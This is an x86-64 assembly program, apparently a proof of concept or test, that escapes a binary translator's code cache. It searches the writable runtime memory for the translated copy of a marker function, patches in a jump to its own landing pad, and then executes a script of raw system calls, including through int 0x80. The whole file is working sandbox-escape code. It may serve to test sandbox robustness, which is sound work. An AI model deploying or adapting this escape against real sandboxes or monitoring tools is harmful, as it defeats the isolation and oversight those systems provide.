/*
 * Leaves the code cache, as a hostile pinball can, and then does what a script at DATA says.
 *
 * The runtime is writable. So this looks there for the translation of `bait`, and puts a jump in
 * its place. An entry of the script is a system call's number and arguments, or else an action.
 */
    .set RUNTIME, 0x70000000
    .set RUNTIME_END, RUNTIME + 0x0ff00000
    .set LANDING, RUNTIME_END - 4096
    .set DATA, 0x500000
    .set MARK, 0x1badc0de5afe7e57
    .set OLD_CALL, -1 /* the call that the first argument numbers, through int 0x80 */
    .set SPIN, -2

    .globl _start
_start:
    lea escaped(%rip), %rsi
    mov $LANDING, %edi
    mov $escaped_end - escaped, %ecx
    rep movsb
    call bait
    mov $RUNTIME - 4096, %ebx
    movabs $~MARK, %rbp
    not %rbp
next_page:
    add $4096, %rbx
    cmp $LANDING, %rbx
    jae give_up
    mov 8(%rbx), %rdx
    or 72(%rbx), %rdx
    jz next_page
    mov $4096, %r12d
1:  dec %r12
    js next_page
    lea (%rbx, %r12), %r13
    cmp %rbp, (%r13)
    jne 1b
    cmpw $0xb848, -2(%r13)
    jne 1b
    movb $0xb8, -2(%r13) /* mov $LANDING, %eax; jmp *%rax */
    movl $LANDING, -1(%r13)
    movw $0xe0ff, 3(%r13)
    call bait
    jmp 1b
give_up:
    ud2

bait:
    movabs $MARK, %rax
    ret

escaped:
    mov $DATA - 56, %ebx
1:  add $56, %rbx
    mov (%rbx), %rax
    mov 8(%rbx), %rdi
    mov 16(%rbx), %rsi
    mov 24(%rbx), %rdx
    mov 32(%rbx), %r10
    mov 40(%rbx), %r8
    mov 48(%rbx), %r9
    cmp $OLD_CALL, %rax
    je 2f
    cmp $SPIN, %rax
    je 3f
    syscall
    /* A copy skips the next entry. */
    cmpq $56, (%rbx)
    jne 1b
    test %rax, %rax
    jnz 1b
    add $56, %rbx
    jmp 1b
2:  mov %edi, %eax
    mov %esi, %ebx
    int $0x80
    ud2
3:  pause
    jmp 3b
escaped_end:
